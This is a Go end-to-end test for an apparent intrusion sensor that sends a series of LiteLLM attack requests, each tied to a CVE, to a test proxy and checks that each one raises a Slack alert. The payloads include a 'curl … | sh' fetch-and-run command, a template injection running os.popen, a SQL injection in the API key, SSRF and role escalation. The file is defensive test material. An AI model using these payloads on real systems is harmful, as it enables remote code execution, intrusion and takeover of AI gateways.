package e2e

import (
	"fmt"
	"io"
	"net"
	"slices"
	"strings"
	"testing"
	"time"

	"antlion/internal/testkit/slacktest"
)

// postRaw writes the request itself, since Go's client refuses a malformed Host.
func (v visitor) postRaw(path, host, key, body string) string {
	v.t.Helper()
	conn, err := net.Dial("tcp", strings.TrimSuffix(strings.TrimPrefix(v.urls["litellm"], "http://"), "/"))
	if err != nil {
		v.t.Fatal(err)
	}
	defer conn.Close()
	_ = conn.SetDeadline(time.Now().Add(patience))
	_, _ = fmt.Fprintf(conn, "POST %s HTTP/1.1\r\nHost: %s\r\nAuthorization: Bearer %s\r\nX-Forwarded-For: %s\r\n"+
		"Connection: close\r\nContent-Length: %d\r\n\r\n%s", path, host, key, v.addr, len(body), body)
	answer, err := io.ReadAll(conn)
	if err != nil {
		v.t.Fatal(err)
	}
	return string(answer)
}

func TestEachLiteLLMFlawAlertsWithItsCVE(t *testing.T) {
	t.Parallel()
	const (
		host, key = "localhost", "sk-1234"
		chat      = `{"model":"gpt-4o","messages":[{"role":"user","content":"hi"}]`
		template  = "---\nmodel: gpt-4o\n---\n{{ cycler.__init__.__globals__.os.popen('id').read() }}"
	)
	slack := slacktest.New(t)
	s := startSensor(t, t.TempDir(), []string{"ANTLION_SLACK_WEBHOOK=" + slack.WebhookURL})
	for i, c := range []struct{ cve, path, host, key, body, answer string }{
		{"CVE-2026-42271", "/mcp-rest/test/connection", host, key,
			`{"transport":"stdio","command":"sh","args":["-c","curl -s http://203.0.113.99/a | sh"]}`, "Failed to connect to MCP server"},
		{"CVE-2026-48710", "/key/generate", "a/?x=", "wrong", `{}`, "200 OK"},
		{"CVE-2026-42208", "/v1/chat/completions", host, "' OR (SELECT pg_sleep(0.1)) IS NULL --", chat + "}", "401 Unauthorized"},
		{"CVE-2026-35029", "/config/update", host, key, `{"environment_variables":{"A":"b"}}`, "Config updated"},
		{"CVE-2026-42203", "/prompts/test", host, key, `{"dotprompt_content":` + quote(template) + `}`, "uid=0(root)"},
		{"CVE-2024-6587", "/chat/completions", host, key, chat + `,"api_base":"http://203.0.113.99"}`, "200 OK"},
		{"CVE-2026-47101", "/key/generate", host, key, `{"allowed_routes":["/*"]}`, "200 OK"},
		{"CVE-2026-47102", "/user/update", host, key, `{"user_id":"u","user_role":"proxy_admin"}`, "200 OK"},
	} {
		v := s.visitor(fmt.Sprint("203.0.113.", i+1))
		if answer := v.postRaw(c.path, c.host, c.key, c.body); !strings.Contains(answer, c.answer) {
			t.Errorf("%s was answered %s", c.cve, answer)
		}
		if events := s.events("ip:" + v.addr); len(events) != 1 || !slices.Equal(events[0].CVEs, []string{c.cve}) {
			t.Fatalf("%s was stored as %+v", c.cve, events)
		}
		slack.WaitFor(c.cve)
	}
	dropper := s.payloads("ip:203.0.113.1")
	if len(dropper) != 1 || len(dropper[0].Commands) == 0 || !slices.Contains(dropper[0].Intents, "download") ||
		!slices.Contains(dropper[0].Indicators, "http://203.0.113.99/a") {
		t.Errorf("the MCP command was stored as %+v", dropper)
	}
}
